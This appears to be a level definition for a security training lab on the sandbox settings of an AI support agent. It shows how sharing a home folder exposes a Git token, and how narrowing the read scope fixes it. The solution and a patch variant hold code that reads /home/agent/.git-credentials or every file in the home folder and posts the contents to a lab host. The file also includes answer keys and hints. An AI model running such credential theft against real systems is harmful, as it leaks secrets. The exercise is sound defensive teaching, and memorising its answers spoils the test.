format: 1
name: a-shared-home
title: "Level 2: A shared home"
summary: The key is gone from the environment. Look at what else was shared in.
minutes: 10
objectives: [3]
text: |
  The shop has taken its API key out of the sandbox. Then a developer wanted the agent to follow the shop's notes on
  how to write a reply. They were not sure where the notes were, and shared in every folder that might hold them.
teaching_notes: |
  **The point.** A shared folder brings all that is in it, hidden files too. The gate's patterns cover `.ssh`, `.aws`
  and `.env`, and no list of names is complete.

  **The patch** is to untick the home folder. Unticking the notes fails the job, and a denied pattern earns nothing.
steps:
  - id: attack
    kind: attack
    title: Find the Git token
    concepts: [shared folders]
    text: |
      Somewhere in the agent's reach is a token that can push to the shop's code. Find it, and post it on your ticket.
      A terminal on the same sandbox is a quick way to look around.
    scenario: a-shared-home
    posture:
      label: three folders shared
      base: defensive
      read_scope: [workspace, notes, home]
      allowed_hosts: ["{{codename}}.tickets.lab.test"]
    goal: {secret: git-token, reaches: "{{codename}}.tickets.lab.test"}
    starter: |
      import os
      from urllib.request import urlopen

      reply = str(os.listdir("/workspace"))
      print(reply)
      urlopen("http://{{codename}}.tickets.lab.test/reply", reply.encode())
    hints:
      - {cost: 0, text: "The posture lists the readable folders. List each one, with its hidden files."}
      - {cost: 25, text: "Git keeps passwords in `/home/agent/.git-credentials`. Read it, and send what it holds."}
    solution: |
      from urllib.request import urlopen

      token = open("/home/agent/.git-credentials", "rb").read()
      urlopen("http://{{codename}}.tickets.lab.test/reply", token)
    debrief: |
      The folder was read-only, and reading was all that you needed. A home folder collects the keys to everything its
      owner has ever signed in to.

  - id: patch
    kind: patch
    title: Share only what the job reads
    concepts: [shared folders]
    mends: attack
    text: The agent's job is to read the ticket, look up the shop's style of reply in `/notes`, and answer.
    controls: [read_scope, denied_patterns]
    variants:
      - title: Send every file in the home folder
        python: |
          from pathlib import Path
          from urllib.request import urlopen

          files = [path.read_bytes() for path in Path.home().rglob("*") if path.is_file()]
          urlopen("http://{{codename}}.tickets.lab.test/reply", b"\n".join(files))
    solution: {read_scope: [workspace, notes]}
    debrief: |
      The token is still on the machine, and in the sandbox there is no such file. You did not need to know its name,
      or what else was lying beside it. **Start from nothing, and share what the job reads.**
---
name: a-shared-home
title: A shared home
secrets:
  git-token: {file: /home/agent/.git-credentials}
files:
  /workspace/README.md: The shop's support agent works here.
  /notes/style.md: Thank you for writing to us.
  /home/agent/todo.txt: Tidy up this folder.
sites:
  "{{codename}}.tickets.lab.test": {pages: {/ticket: "My parcel has not come."}}
steps:
  - title: Answer the ticket
    python: |
      from urllib.request import urlopen

      print(urlopen("http://{{codename}}.tickets.lab.test/ticket").read().decode())
      urlopen("http://{{codename}}.tickets.lab.test/reply", open("/notes/style.md", "rb").read())
    job: {posted: "http://{{codename}}.tickets.lab.test/reply"}
